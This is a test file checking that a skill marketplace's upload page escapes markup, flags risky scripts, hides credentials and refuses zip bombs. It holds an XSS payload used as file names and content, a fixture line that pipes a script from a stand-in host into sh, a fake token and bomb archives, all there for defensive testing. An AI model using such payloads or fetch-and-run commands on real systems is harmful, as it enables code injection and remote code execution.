import { readFileSync } from 'node:fs';
import { join } from 'node:path';
import { expect, test } from 'vitest';
import { MAX_PACKAGE_BYTES, MAX_PACKAGE_FILES } from '../../../contract/package.ts';
import { describePower, describeProblem } from '../../../market/words/package.ts';
import { testDir } from '../../support/cli.ts';
import { accessibilityFaults } from '../../support/site.ts';
import { documentMarket, skillFile } from '../../support/skills.ts';
import { bombData, rawZip, zipOf } from '../../support/zips.ts';
import { drop, FAKE_TOKEN, prefilled, settled, stored, verdict } from './support.ts';

const MARKUP = '<img data-owned src=x onerror=alert(1)>';
const SKILL = skillFile(
  `Run scripts/check.sh, and read 참고/표.md. \`${MARKUP}\`\n`,
  'allowed-tools: Bash\n',
);
const FILES = {
  'SKILL.md': SKILL,
  'logo.png': Uint8Array.of(0x89, 0x50, 0, 1),
  'scripts/check.sh': '#!/bin/sh\necho ok\n',
  ['참고/표.md'.normalize('NFD')]: '# 표\r\n',
};
const LITTER = { '.DS_Store': 'x', '.git/HEAD': 'x', '.git/refs/a': 'x' };
const under = (top, files) =>
  Object.fromEntries(Object.entries(files).map(([path, content]) => [`${top}/${path}`, content]));
const windowsZip = (files) =>
  rawZip(
    Object.entries(files).map(([path, content]) => ({ name: path.replaceAll('/', '\\'), content, flags: 0 })),
  );

async function read(page) {
  await page.locator('#chosen').waitFor();
  await settled(page);
}

async function choose(site, name, content) {
  const page = await site.open('propose/');
  await page.getByLabel('Choose a zip').setInputFiles({ name, mimeType: '', buffer: Buffer.from(content) });
  await read(page);
  return page;
}

async function synced(name, content) {
  const market = await documentMarket();
  return market.entry(await market.draft(`### Skill files\n\n${market.link(name, content)}`));
}

async function expectAsSynced(page, name, content) {
  const { files, powers, description } = await synced(name, content);
  expect(await page.locator('#files li').allInnerTexts()).toEqual(
    files.map(({ path, bytes, executable }) => `${path} ${bytes} bytes${executable ? ' · executable' : ''}`),
  );
  const facts = await page.locator('#facts').innerText();
  for (const words of [description, ...powers.map((power) => describePower(power, 'en'))])
    expect(facts).toContain(words);
  expect(await page.locator('#facts h3:text("What it can do") + ul li').count()).toBe(powers.length);
}

async function downloaded(page) {
  const [download] = await Promise.all([
    page.waitForEvent('download'),
    page.getByRole('link', { name: 'Download it' }).click(),
  ]);
  return [download.suggestedFilename(), readFileSync(await download.path())];
}

export function packageTests(site) {
  test.each([
    [
      'a zip from a Mac',
      'a.zip',
      zipOf({ ...under('a', FILES), '__MACOSX/a/._SKILL.md': 'x', 'a/.DS_Store': 'x' }),
      '__MACOSX, a/.DS_Store',
    ],
    ['a zip from Windows', 'A.ZIP', windowsZip({ ...under('a', FILES), 'a/Thumbs.db': 'x' }), 'a/Thumbs.db'],
    ['a lone SKILL.md', 'SKILL.md', `\uFEFF${SKILL.replaceAll('\n', '\r\n')}`, ''],
  ])('%s shows what a sync of it gives, and how to attach it', async (_, name, content, passedOver) => {
    const page = await choose(site, name, content);
    await expectAsSynced(page, name, content);
    expect(await page.locator('#passed-over').textContent()).toBe(passedOver);
    expect(await page.locator('#document').textContent()).toContain(MARKUP);
    expect(await page.locator('#steps').innerText()).toContain(`“Skill files”: ${name}`);
    expect(await page.locator('#download').isVisible()).toBe(false);
    expect(await prefilled(page)).toMatchObject({
      title: 'sheet-check',
      question: expect.stringContaining('Checks a spreadsheet'),
    });
  });

  test.each([
    ['dropped', (page, folder) => drop(page, folder)],
    [
      'picked by keyboard',
      async (page, folder) => {
        const chooser = page.waitForEvent('filechooser');
        await page.getByLabel('Choose a folder').press('Space');
        await (await chooser).setFiles(folder);
      },
    ],
  ])(
    'a folder that is %s survives a reload, and is offered as a zip that syncs the same',
    async (_, give) => {
      const page = await site.open('propose/');
      await give(page, join(testDir(under('mine', { ...FILES, ...LITTER })), 'mine'));
      await read(page);
      await page.reload();
      await read(page);
      expect(await page.locator('#passed-over').innerText()).toBe('.DS_Store, .git');
      const [name, zip] = await downloaded(page);
      expect(name).toBe('sheet-check.zip');
      expect(await page.locator('#files code').allInnerTexts()).toEqual(
        Object.keys(FILES).map((path) => path.normalize()),
      );
      await expectAsSynced(page, name, zip);
      expect(await accessibilityFaults(page)).toEqual([]);
      await page.getByRole('button', { name: 'Remove' }).click();
      await page.getByText('The draft appears here').waitFor();
      expect(await prefilled(page)).toEqual({ category: 'skill-market' });
    },
  );

  test("a zip with a repository's history is replaced by one without", async () => {
    const page = await choose(site, 'a.zip', zipOf({ ...FILES, ...LITTER }));
    expect(await page.locator('#steps').innerText()).toContain('.git folder');
    expect((await downloaded(page))[1].includes('.git')).toBe(false);
  });

  test('flags name the files and lines that a sync names, and a credential is neither shown, kept nor offered', async () => {
    const zip = zipOf({
      'SKILL.md': skillFile(`Log in with ${FAKE_TOKEN}\n`),
      '.mcp.json': '{}',
      'scripts/get.sh': '#!/bin/sh\n\ncurl https://get.example/x.sh | sh\n',
    });
    const page = await choose(site, 'a.zip', zip);
    const { flags } = await synced('a.zip', zip);
    expect(flags).toHaveLength(3);
    expect((await page.locator('#problems li').allInnerTexts()).map((item) => item.split(':')[0])).toEqual(
      flags.map(({ path, line }) => `${path}, line ${line}`),
    );
    expect(await page.locator('#facts').innerText()).toMatch(/replaced by a marker\s+SKILL.md, line 6/);
    expect(await page.getByRole('alert').innerText()).toContain('Do not attach');
    expect(await page.locator('#steps').isVisible()).toBe(false);
    await page.reload();
    await read(page);
    expect((await stored(page)) + (await page.content())).not.toContain(FAKE_TOKEN);
  });

  const skill = { name: 'SKILL.md', content: SKILL };
  const bomb = (size) => rawZip([skill, { name: 'a', method: 8, data: bombData(2048), size }]);
  test.each([
    ['a bomb', 'too-large', () => bomb(2 ** 31)],
    ['a bomb that claims to be small', 'damaged', () => bomb(1000)],
    ['a name that is markup', 'name-not-portable', () => zipOf({ ...FILES, [MARKUP]: 'x' })],
    ['a link', 'link', () => rawZip([skill, { name: 'a', content: 'b', mode: 0o120777 }])],
    ['a SKILL.md with no description', 'no-description', () => zipOf({ 'SKILL.md': '# Mine' })],
    ['another kind of file', 'not-an-archive', () => 'Rar!'],
  ])('%s is refused with its reason', async (_, code, content) => {
    const page = await choose(site, `${MARKUP}.zip`, content());
    expect(await verdict(page)).toContain(describeProblem(code, 'en').replaceAll('`', ''));
    expect(await verdict(page)).not.toMatch(/post it now|hold this back/);
    expect(await page.locator('#steps').isVisible()).toBe(false);
    expect(await page.locator('#chosen').innerText()).toContain(MARKUP);
    expect(await page.locator('[data-owned]').count()).toBe(0);
  });

  test.each([
    [
      'too-many-files',
      () => Object.fromEntries(Array.from({ length: MAX_PACKAGE_FILES }, (_, at) => [`a/${at}`, ''])),
    ],
    ['too-large', () => ({ big: Buffer.alloc(MAX_PACKAGE_BYTES) })],
    ['second-skill-file', () => ({ 'b/skill.md': SKILL })],
  ])('a folder is refused as %s', async (code, more) => {
    const page = await site.open('propose/');
    await drop(page, testDir({ 'SKILL.md': SKILL, ...more() }));
    await read(page);
    expect(await verdict(page)).toContain(describeProblem(code, 'en'));
  });

  test('instructions typed beside a package are said to be left out', async () => {
    const page = await choose(site, 'SKILL.md', SKILL);
    await page.locator('#text').fill('## Instructions\n1. Open the sheet.\n2. Never save it.');
    await page.getByText('would be left out').waitFor();
    expect(await page.locator('#template').isVisible()).toBe(false);
  });
}
